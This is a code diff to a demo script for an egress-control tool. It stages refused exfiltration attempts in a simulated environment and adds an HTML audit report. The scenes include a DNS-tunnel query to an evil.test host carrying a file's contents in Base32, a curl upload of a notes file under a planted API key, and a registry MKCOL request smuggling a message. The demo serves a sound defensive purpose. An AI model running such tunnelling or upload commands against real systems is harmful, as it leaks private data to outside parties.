@@ -2,11 +2,14 @@
 
 import sys
 import textwrap
+from pathlib import Path
 
 from world import Origin, Request, World, isolate
 from world.registries import Mirror
 
+PAGE = Path(__file__).resolve().parents[1] / "build/report.html"
 REAL_KEY = "sk-real-made-up-for-this-demo"
+TUNNEL = "krugkidmmf2w4y3iebuxgidpnyqem4tjmrqxslq.t.evil.test"  # The notes, in Base32.
 POLICY = """\
 credentials:
   api: {hosts: [api.example.test], env: API_KEY}
@@ -36,7 +39,7 @@ class Demo:
         self.origin: Origin = world.origin("api.example.test", "docs.example.test", handler=answer)
         self.mirror = Mirror(world, "mirror.example.test", "/npm/")
         self.mirror.npm("left-pad", "1.3.0")
-        world.host("c2VjcmV0.tunnel.evil.test")
+        world.host(TUNNEL)
         world.env["API_KEY"] = REAL_KEY
         world.write("notes.txt", "The launch is on Friday.\n")
 
@@ -47,7 +50,7 @@ class Demo:
         self.world.resolver.questions.clear()
         print(styled("1", f"\n{title}"))
         show(styled("36", f"$ {command}"))
-        run = self.world.run(POLICY, command, "--audit", "audit.jsonl")
+        run = self.world.run(POLICY, command, "--audit", "audit.jsonl", "--session", "demo")
         show(run.stdout)
         show(styled("2", "\n".join(line for line in run.stderr.splitlines() if "last hash" not in line)))
         requests = [
@@ -59,6 +62,13 @@ class Demo:
         show(styled("33", f"The origin received:   {'; '.join(requests) or 'nothing'}"))
         show(styled("33", f"The resolver received: {', '.join(names) or 'nothing'}"))
         return requests + names
+
+    def report(self) -> None:
+        print(styled("1", "\nThe audit log has every attempt."))
+        show(styled("36", "$ outgate audit report audit.jsonl"))
+        show(self.world.outgate("audit", "report", "audit.jsonl").stdout)
+        PAGE.write_text(self.world.outgate("audit", "report", "--format", "html", "audit.jsonl").stdout)
+        print(f"\nThe same, as a page: {PAGE}")
 
 
 def main() -> int:
@@ -74,11 +84,11 @@ def main() -> int:
         )
         planted = demo.scene(
             "3. An upload to the same allowed host, with a planted key, is refused.",
-            "curl -sS -H 'X-Api-Key: sk-planted' --data-binary @notes.txt " "https://api.example.test/v1/files",
+            "curl -sS -H 'X-Api-Key: sk-planted' --data-binary @notes.txt https://api.example.test/v1/files",
         )
         tunnel = demo.scene(
             "4. A DNS tunnel gets nothing out, whichever server it asks.",
-            "dig TXT c2VjcmV0.tunnel.evil.test @192.0.2.53 | grep -o 'status: [A-Z]*'",
+            f"dig TXT {TUNNEL} @192.0.2.53 | grep -o 'status: [A-Z]*'",
         )
         download = demo.scene(
             "5. A package comes from the mirror, and the note in its header stays behind.",
@@ -89,11 +99,7 @@ def main() -> int:
             "curl -sS -X MKCOL ${npm_config_registry}meet-at-noon; curl -sS ${npm_config_registry}",
         )
 
-        print(styled("1", "\nThe audit log has every attempt. These were refused:"))
-        for record in world.run(POLICY, "true", "--audit", "audit.jsonl").log.select(verdict="deny"):
-            show(
-                f"{record['time']}  {record['kind']:4}  {record['reason']:18}  {record['host']}{record.get('path', '')}"
-            )
+        demo.report()
 
     passed = bool(read and download) and any(REAL_KEY in line for line in call)
     as_promised = passed and not (planted or tunnel or board) and "noon" not in str(download)
